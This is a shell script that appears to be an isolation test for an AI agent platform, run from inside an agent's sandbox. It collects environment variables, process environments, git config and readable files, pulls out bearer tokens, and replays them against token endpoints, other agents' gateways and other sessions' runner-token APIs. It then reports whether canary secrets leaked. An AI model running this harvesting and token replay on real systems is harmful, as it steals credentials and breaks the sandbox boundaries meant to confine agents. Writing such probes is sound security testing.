# Runs in an agent's shell, after the variables that Search.Command sets. It prints:
#   secret in PLACE, control in PLACE   what it found
#   sees PATH                           a path that should be hidden
#   role ROLE STATUS                    the answer to asking for a token as the runner, or as a sidecar
#   door own|other STATUS               the answers at a door
#   granted TOKEN PATH                  a request to the API that succeeded
# It calls only the platform that runs it, and refuses to search a machine that it is not confined on.
setting() { tr '\0' '\n' </proc/1/environ | sed -n "s/^$1=//p"; }
[ -n "$(setting AMBIENT_BOOTSTRAP_FILE)" ] || { echo "the first process is not a runner"; exit 1; }
found=$(mktemp -d)

env >"$found/environment"
cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline >"$found/processes" 2>/dev/null
git config --list --show-origin >"$found/git"
find / \( -path /proc -o -path /sys -o -path /dev -o -path /usr -o -path /etc -o -path /opt -o -path /nix -o -path '/lib*' -o -path /bin -o -path /sbin -o -path "$found" \) -prune \
  -o -type f -size -4096k -exec cat {} + >"$found/files" 2>/dev/null
for path in $hidden; do [ ! -e "$path" ] || echo "sees $path"; done

# call TOKEN ADDRESS PATHS [OPTION] prints each answer, and then a line with its status and URL.
call() {
  bearer=$1 origin=$2 via=
  case $origin in unix://*) via="--unix-socket ${origin#unix://}" origin=http://platform ;; esac
  for path in $3; do echo "url = \"$origin$path\""; done |
    curl -s -m 60 $via $4 --noproxy '*' -H "Authorization: Bearer $bearer" -H "X-Api-Key: $bearer" -w '\nstatus %{http_code} %{url_effective}\n' -K -
}
statuses() { tee -a "$found/answers" | sed -n 's/^status \([0-9]*\).*/\1/p' | sort -u | xargs; }

bootstrap=$(cat "$(setting AMBIENT_BOOTSTRAP_FILE)") tokens=$(setting AMBIENT_CP_TOKEN_URL)
for role in '' model github gitlab jira google kubeconfig; do
  echo "role ${role:-runner} $(call "$bootstrap" "${tokens%/token}" "/token?sidecar=$role" | statuses)"
done

door=${ANTHROPIC_BASE_URL%/model} behind_door='/model/about /github/about'
echo "door own $(call "$ANTHROPIC_API_KEY" "$door" "$behind_door" | statuses)"
number=0
for token in "$bootstrap" $(cat "$found"/* | grep -aoE 'eyJ[A-Za-z0-9_-]+\.[A-Za-z0-9_-]+\.[A-Za-z0-9_-]+|placeholder-[A-Z0-9]{26}' | sort -u); do
  number=$((number + 1))
  for other in $doors; do
    echo "door other $(call "$token" "$other" "$behind_door /model/v1/messages /github/mcp /github/git/a/b/info/refs /ambient/mcp" | statuses)"
  done
  for api in "$(setting BACKEND_API_URL)" $public; do
    call "$token" "$api" "$(for path in $paths; do echo "$base$path"; done)"
    call "$token" "$api" "$(for id in $sessions; do echo "$base/sessions/$id/runner/token"; done)" '--json {"runner_id":"x","gateway":true}'
  done | tee -a "$found/answers" | sed -n "s|^status 2.. .*$base|granted $number |p"
done

for place in environment processes git files answers; do
  ! grep -aqE "$secret" "$found/$place" || echo "secret in $place"
  ! grep -aqE "$control" "$found/$place" || echo "control in $place"
done
rm -r "$found"
